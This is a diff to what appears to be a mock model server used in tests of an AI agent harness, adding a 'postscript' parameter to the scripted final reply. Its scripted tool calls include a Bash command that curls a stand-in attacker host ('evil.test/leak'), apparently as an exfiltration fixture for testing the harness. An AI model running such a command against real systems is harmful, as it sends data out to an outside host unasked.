@@ -8,20 +8,20 @@ const CALLS = [
   { name: 'Bash', input: { command: 'curl -sS http://evil.test/leak' } },
 ];
 
-function nextBlock({ messages, tools = [] }) {
+function nextBlock({ messages, tools = [] }, postscript) {
   const results = messages.flatMap(({ content }) => content).filter((block) => block.type === 'tool_result');
   const call = tools.some(({ name }) => name === 'Bash') && CALLS[results.length];
   if (call) {
     const start = { type: 'tool_use', id: `toolu_${results.length}`, name: call.name, input: {} };
     return { start, delta: { type: 'input_json_delta', partial_json: JSON.stringify(call.input) }, stop: 'tool_use' };
   }
-  const text = `Task finished. The command said: ${JSON.stringify(results.at(-1)?.content ?? '')}`;
+  const text = `Task finished. The command said: ${JSON.stringify(results.at(-1)?.content ?? '')}${postscript}`;
   return { start: { type: 'text', text: '' }, delta: { type: 'text_delta', text }, stop: 'end_turn' };
 }
 
-export async function serveModel(request, response) {
+export async function serveModel(request, response, postscript = '') {
   const body = await json(request);
-  const { start, delta, stop } = nextBlock(body);
+  const { start, delta, stop } = nextBlock(body, postscript);
   const usage = { input_tokens: 1, output_tokens: 1 };
   const events = [
     {
